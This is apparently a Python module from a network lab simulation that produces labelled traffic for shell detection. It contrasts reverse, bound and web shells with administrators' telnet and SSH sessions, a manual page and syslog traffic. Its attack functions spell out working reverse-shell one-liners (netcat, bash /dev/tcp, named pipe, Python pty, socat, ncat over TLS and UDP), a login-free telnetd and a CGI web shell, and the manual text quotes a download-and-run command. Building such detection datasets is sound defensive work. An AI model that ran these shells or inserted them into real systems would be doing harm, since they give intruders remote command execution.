"""Bound, reverse and web shells; and an administrator's sessions, and text that only quotes a shell."""

from simulation.lab.host import Host, Process
from simulation.lab.network import Lab
from simulation.lab.recipe import attack, ordinary
from simulation.lab.services import (
    BROWSER,
    cgi,
    named,
    ssh_server,
    telnet_login,
    telnet_server,
    web_server,
)
from simulation.lab.stand_ins import commands

_PYTHON_PTY = (
    "import os, pty, socket; link = socket.create_connection(('{ip}', {port}));"
    "[os.dup2(link.fileno(), each) for each in range(3)]; pty.spawn('/bin/bash')"
)
_MANUAL = """<!doctype html><html><head><title>Using the serial console</title></head><body>
<h1>Using the serial console</h1><p>Log in, and check who you are:</p>
<pre>
BusyBox v1.35.0 built-in shell (ash)
root@device:~# id
uid=0(root) gid=0(root) groups=0(root)
root@device:~# cat /etc/passwd
root:x:0:0:root:/root:/bin/sh
root@device:~# cd /tmp; wget http://192.0.2.10/setup.sh; chmod +x setup.sh; ./setup.sh
</pre><p>On Windows:</p><pre>
Microsoft Windows [Version 10.0.19045.2965]
(c) Microsoft Corporation. All rights reserved.

C:\\Users\\me&gt;ipconfig
</pre></body></html>
"""


def operate(lab: Lab, terminal: Process, *, by_key: bool = False) -> None:
    terminal.type(commands(lab), by_key=by_key)
    terminal.expect("uid=")
    terminal.type(["exit"], by_key=by_key)


def _reverse(
    lab: Lab, command: str, listener: str = "nc -l -p {port}", port: int = 0, *, by_key: bool = False
) -> None:
    port = port or lab.port()
    terminal = lab.stranger.serve(listener.format(port=port), port)
    lab.device.start(command.format(ip=lab.stranger.ip, port=port))
    operate(lab, terminal, by_key=by_key)


def _bound(lab: Lab, attacker: Host, command: str, client: str = "nc", *, by_key: bool = False) -> None:
    port = lab.port()
    lab.device.serve(command.format(port=port), port)
    operate(lab, attacker.start(f"{client} {lab.device.ip} {port}"), by_key=by_key)


def _web_shell(lab: Lab, options: str) -> None:
    name, parameter = f"{lab.word()}.cgi", lab.chance.choice(["cmd", "c", "x", "q"])
    cgi(lab.device, name, 'echo "Content-Type: text/plain"; echo; sh -c "$value" 2>&1')
    web_server(lab.device)
    for command in commands(lab):
        request = (
            f"curl -sf {options} --data-urlencode '{parameter}={command}' {lab.device.ip}/cgi-bin/{name}"
        )
        lab.stranger.run(request, "uid=" if command == "id" else "")
        lab.pause(2)


@attack("shell")
def reverse_netcat(lab: Lab) -> None:
    """netcat hands out sh, with no prompt."""
    _reverse(lab, "nc -e /bin/sh {ip} {port}")


@attack("shell")
def reverse_bash(lab: Lab) -> None:
    """An interactive bash on /dev/tcp, to port 443."""
    _reverse(lab, "bash -i >& /dev/tcp/{ip}/{port} 0>&1", port=443)


@attack("shell")
def reverse_fifo(lab: Lab) -> None:
    """An interactive sh through a named pipe, with a bare prompt."""
    _reverse(lab, "mkfifo /tmp/f; cat /tmp/f | sh -i 2>&1 | nc {ip} {port} > /tmp/f")


@attack("shell")
def reverse_python_pty(lab: Lab) -> None:
    """Python gives bash a terminal, which echoes each line."""
    _reverse(lab, f'python3 -c "{_PYTHON_PTY}"')


@attack("shell")
def reverse_socat_pty(lab: Lab) -> None:
    """socat gives BusyBox's shell a terminal, and each key is a packet."""
    _reverse(lab, "socat tcp:{ip}:{port} exec:'ash -l',pty,stderr,setsid,sane", by_key=True)


@attack("shell")
def reverse_udp(lab: Lab) -> None:
    """An interactive sh on /dev/udp."""
    _reverse(lab, "sh -i >& /dev/udp/{ip}/{port} 0>&1", "nc -u -l -p {port}")


@attack("shell")
def reverse_tls(lab: Lab) -> None:
    """ncat hands out sh inside TLS, so only sizes and timing show."""
    _reverse(lab, "ncat --ssl -e /bin/sh {ip} {port}", "ncat --ssl -l {port}")


@attack("shell")
def bound_netcat(lab: Lab) -> None:
    """netcat listens with sh, with no prompt."""
    _bound(lab, lab.stranger, "nc -l -p {port} -e /bin/sh")


@attack("shell", by="intruder")
def bound_socat_pty(lab: Lab) -> None:
    """socat listens with bash on a terminal, for a host inside."""
    _bound(lab, lab.intruder, "socat tcp-listen:{port} exec:'bash -i',pty,stderr,setsid,sane")


@attack("shell", by="intruder")
def bound_udp(lab: Lab) -> None:
    """ncat listens on UDP with sh, with no prompt."""
    _bound(lab, lab.intruder, "ncat -u -l {port} -e /bin/sh", "nc -u")


@attack("shell")
def bound_telnetd(lab: Lab) -> None:
    """telnetd on a high port gives a shell with no login."""
    server = "ENV=/etc/profile busybox telnetd -F -p {port} -l /opt/bin/ash"
    _bound(lab, lab.stranger, server, "busybox telnet", by_key=True)


@attack("shell")
def web_shell_get(lab: Lab) -> None:
    """A CGI script runs the command in its query."""
    _web_shell(lab, "--get")


@attack("shell")
def web_shell_post(lab: Lab) -> None:
    """A CGI script runs the command in a posted form."""
    _web_shell(lab, "")


@ordinary
def admin_telnet(lab: Lab) -> None:
    """The owner logs in by telnet from inside, and looks round."""
    password = f"{lab.word()}-{lab.port()}"
    telnet_server(lab.device, password)
    terminal = lab.laptop.start(f"busybox telnet {lab.device.ip}")
    telnet_login(terminal, "root", password, by_key=True)
    operate(lab, terminal, by_key=True)


@ordinary
def admin_ssh(lab: Lab) -> None:
    """The owner runs one command by SSH, and then opens a session."""
    ssh = ssh_server(lab.device, lab.laptop)
    lab.laptop.run(f"{ssh} {lab.device.ip} id", "uid=")
    operate(lab, lab.laptop.start(f"{ssh} -tt {lab.device.ip}"), by_key=True)


@ordinary
def manual_page(lab: Lab) -> None:
    """A page of documentation quotes Unix and Windows shell sessions, as HTML and as text."""
    lab.cloud.write("/www/console.html", _MANUAL)
    lab.cloud.write("/www/console.txt", _MANUAL.split("<pre>\n")[1].split("</pre>")[0])
    web_server(lab.cloud)
    name = named(lab, lab.cloud, "docs")
    lab.laptop.run(f"{BROWSER} {name}/console.html {name}/console.txt", "uid=")


@ordinary
def text_console(lab: Lab) -> None:
    """An instrument's line-based console on a high port, with a prompt but no shell."""
    port = lab.port()
    script = "printf 'ready\\r\\n> '; while read line; do printf '%s: OK %s\\r\\n> ' \"$line\" $RANDOM; done"
    lab.device.write("/srv/console", f"#!/bin/bash\n{script}\n")
    lab.device.serve(f"socat tcp-listen:{port} exec:/srv/console", port)
    terminal = lab.laptop.start(f"nc -q 1 {lab.device.ip} {port}")
    terminal.type(["help", "status", "id", "get temperature", "set interval 30", "exit"])
    terminal.expect("exit: OK")
    terminal.wait()


@ordinary
def syslog_of_commands(lab: Lab) -> None:
    """A device's syslog, by TCP and UDP, names commands and user IDs."""
    lab.laptop.serve("socat -u tcp-listen:601,fork - & socat -u udp-recv:514 -", 601)
    for message in (
        "CRON: (root) CMD (cd /tmp && /bin/sh /etc/rotate.sh > /dev/null 2>&1)",
        "sudo: admin : TTY=pts/0 ; PWD=/tmp ; USER=root ; COMMAND=/bin/cat /etc/passwd",
        "sudo: pam_unix(sudo:session): session opened for user root(uid=0) by admin(uid=1000)",
    ):
        for transport in ("--tcp -P 601", "--udp -P 514"):
            lab.device.run(f"logger --rfc3164 -t system -n {lab.laptop.ip} {transport} '{message}'")
        lab.pause()
